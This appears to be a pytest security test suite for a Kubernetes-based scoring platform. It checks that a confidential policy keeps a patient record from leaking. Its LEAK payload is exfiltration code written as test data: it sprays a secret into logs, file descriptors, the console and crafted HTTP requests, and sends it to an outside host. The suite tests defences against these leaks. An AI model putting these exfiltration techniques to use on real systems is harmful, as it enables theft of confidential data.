"""One switch: programs that hold a patient's record try every road out."""

import json

import pytest

from tests.cluster.security.hostile import (
    SECRET,
    addressed,
    code,
    collected,
    fill_claim,
    gateway_address,
    pod_in_phase,
    received,
    unzipped,
)
from tests.support.api import Refused
from tests.support.release import merged
from tests.support.specs import IMAGE, spec
from tests.support.waiting import eventually

LEAK = r"""
secret = Path(RECORD).read_text()
print(secret)
print(secret, file=sys.stderr)
for name in (secret, 'record', 'detailed_results.html'):
    Path('/app/output', name).write_text(secret)
os.symlink('/' + secret, f'/app/output/{secret}.link')
os.mkfifo(f'/app/output/{secret}.fifo')
works(Path('/dev/termination-log').write_text, secret)
for path in glob.glob('/proc/[0-9]*/fd/*') + ['/dev/console']:
    with contextlib.suppress(OSError):
        os.write(os.open(path, os.O_WRONLY | os.O_NONBLOCK), f'{secret}\n'.encode())
for request in (
    'GET /{0} HTTP/1.1\r\nHost: {0}\r\nAuthorization: {0}\r\n\r\n',
    'GET / HTTP/1.1\r\nHost: x\r\n{0} {0}\r\n\r\n',
    'GET / {0}\r\n\r\n',
    'GET http://x:{0}/ HTTP/1.1\r\nHost: x\r\n\r\n',
    'GET http://[{0}]/ HTTP/1.1\r\nHost: x\r\n\r\n',
    'POST / HTTP/1.1\r\nHost: x\r\nTransfer-Encoding: chunked\r\n\r\n{0}\r\n',
):
    with socket.create_connection((GATEWAY, 8080)) as connection:
        connection.sendall(request.format(secret).encode())
        connection.settimeout(2)
        works(connection.recv, 1)
with contextlib.suppress(OSError), socket.create_connection(OUTSIDE[:2], 1) as connection:
    connection.sendall(f'GET {OUTSIDE[2]} HTTP/1.0\r\nRecord: {secret}\r\n\r\n'.encode())
    connection.recv(1)
"""
SCORES = "score(ok=1, text=secret, **{'k' * 36: 2, secret + 'k' * 25: 3})"
LOOSE = {
    "confidential": False,
    "mirrorLogs": True,
    "network": {"mode": "Internet"},
    "upload": dict.fromkeys(("logs", "predictions", "detailedResults", "scoringOutput"), True),
}
ENTRYPOINTS = {
    "stays": '#!/bin/sh\n"$@"\nexit $?\n',
    "copies": '#!/bin/sh\nexec 7>&1\nexec "$@"\n',
}


class Leak:
    """A Submission whose two programs both leak, with a destination for everything."""

    def __init__(self, release, storage, ending=SCORES, **changes):
        self.outside = storage.add(b"")
        constants = {
            "GATEWAY": gateway_address(release),
            "OUTSIDE": (release.cluster.public_address, int(storage.base.rpartition(":")[2]), self.outside),
        }
        destinations, self.paths = addressed(release, storage)
        ingest = code(LEAK, RECORD="/app/input_data/record", **constants)
        score = code(LEAK + ending, RECORD="/app/input/res/record", **constants)
        self.run = release.submit(merged(spec(ingest, score, **destinations), changes))


@pytest.fixture(scope="module")
def hospital(install_for_module):
    return install_for_module(
        {"policy": {"confidential": True}, "cleanup": {"enabled": False}, "logLevel": "debug"},
        before=lambda release: fill_claim(release, "scans", {"input/record": SECRET}),
    )


@pytest.fixture(scope="module")
def leaks(hospital, site, storage):
    by_url = {"inputData": storage.source({"record": SECRET})}
    by_claim = {"inputData": {"claim": {"name": "scans", "path": "input"}}}
    pod_in_phase(hospital, "scans", "Succeeded")
    return {
        "control": Leak(site, storage, "sys.exit(secret)", ingestion=by_url),
        "scored": Leak(hospital, storage, ingestion=by_claim, **LOOSE),
        "crashed": Leak(hospital, storage, "raise ValueError(secret)", ingestion=by_url),
    }


@pytest.fixture(scope="module")
def runs(hospital, leaks, storage, cluster):
    runs = {
        "many": hospital.submit(spec(None, "score(**{f'key{n}': n for n in range(65)})")),
        "archive": hospital.submit(
            spec(None, submission=storage.source({SECRET: "a file", f"{SECRET}/a": "and a folder"}))
        ),
        "together": hospital.submit(spec(ingestion={"duringScoring": True, "seesScoringFiles": True})),
    }
    for name, script in ENTRYPOINTS.items():
        dockerfile = f'FROM {IMAGE}\nCOPY enter /enter\nENTRYPOINT ["/enter"]\n'
        image = cluster.build_image(f"entrypoint-{name}", dockerfile, {"enter": script})
        data = {"inputData": {"files": {"record": SECRET}}}
        runs[name] = Leak(hospital, storage, image=image, ingestion=data).run
    runs |= {name: leaks[name].run for name in ("scored", "crashed")}
    for run in runs.values():
        run.archived()
    return runs


def test_without_the_switch_the_record_takes_every_road(leaks, site, storage):
    control = leaks["control"]
    control.run.archived()
    got = dict(received(storage, control.paths))
    assert got.keys() == control.paths.keys()
    for key, body in got.items():
        assert SECRET.encode() in (unzipped(body)[SECRET] if body.startswith(b"PK") else body), key
    assert [request.headers["Record"] for request in storage.asked(control.outside)] == [SECRET] * 2
    assert SECRET in collected(site)[f"{control.run.pod('ingestion')['metadata']['name']}/runner"]


def test_nothing_is_uploaded_and_no_server_is_reached_whatever_the_spec_asks(runs, leaks, storage):
    for leak in (leaks["scored"], leaks["crashed"]):
        assert leak.run.status["stages"]["ingestion"]["exitCodes"] == {"ingestion": 0}
        assert received(storage, leak.paths) == []
        assert storage.asked(leak.outside) == []


def test_no_log_or_event_holds_what_a_program_wrote(runs, hospital):
    shipped = collected(hospital)
    assert "ScoringFailed" in shipped["events"]
    assert "InvalidArchive" in shipped[f"{runs['archive'].pod('scoring')['metadata']['name']}/runner"]
    assert [name for name, text in shipped.items() if SECRET in text] == []


@pytest.mark.parametrize("name", ["crashed", "archive"])
def test_the_full_message_stays_in_the_cluster(runs, name):
    status = runs[name].status
    assert SECRET in status["message"]
    public = [status[key] for key in ("publicMessage", "conditions", "receipt") if key in status]
    assert SECRET not in json.dumps([public, [note["message"] for note in status.get("notes", ())]])


def test_the_archive_keeps_what_was_withheld(runs, hospital, tmp_path):
    hospital.cli("get", runs["scored"].name, "--all", "--directory", tmp_path / "kept")
    holding = {
        path.name for path in tmp_path.rglob("*") if path.is_file() and SECRET.encode() in path.read_bytes()
    }
    assert holding >= {"ingestion.stdout", "scoring.stderr", "detailed-results.html"}


def test_the_receipt_lists_everything_as_withheld(runs, leaks):
    receipt = runs["scored"].status["receipt"]
    assert {row["outcome"] for row in receipt} == {"Withheld"}
    assert {row["name"] or row["output"] for row in receipt} == {*leaks["scored"].paths, "podLog"}


def test_only_a_few_numbers_under_short_keys_are_scores(runs):
    assert runs["scored"].scores() == {"ok": 1, "k" * 36: 2}
    assert "limit of 64 scores" in runs["many"].failure("InvalidScores", "Organizer")


@pytest.mark.parametrize("name", ENTRYPOINTS)
def test_an_entrypoint_that_keeps_the_pod_log_open_is_refused(runs, name):
    assert "pod's log" in runs[name].failure("NotAllowed", "Organizer")
    assert "startTime" not in runs[name].status["stages"]["ingestion"]


def test_ingestion_that_sees_the_scorers_files_needs_the_sites_consent(runs):
    assert "confidentialDuringScoring" in runs["together"].failure("NotAllowed", "Organizer")
    assert runs["together"].children("pods") == []


def test_no_dataset_is_left_in_a_node_cache(runs, leaks):
    def volumes(run):
        return {volume["name"] for volume in run.pod("ingestion")["spec"]["volumes"]}

    eventually(lambda: leaks["control"].run.children("pods"))
    assert "cache" in volumes(leaks["control"].run)
    assert "cache" not in volumes(runs["crashed"])


@pytest.mark.parametrize(
    "change",
    [
        {"confidential": False},
        {"mirrorLogs": True},
        {"network": {"mode": "Internet"}},
        {"upload": {"logs": True}},
        {"requireApproval": False},
    ],
    ids=lambda change: next(iter(change)),
)
def test_a_submissions_own_policy_cannot_be_loosened_later(hospital, change):
    strict = {"network": {"mode": "None"}, "upload": {"logs": False}, "requireApproval": True}
    run = hospital.submit(spec(confidential=True, mirrorLogs=False, cancelled=True, **strict))
    with pytest.raises(Refused, match=f"{next(iter(change))} cannot"):
        run.patch(**change)
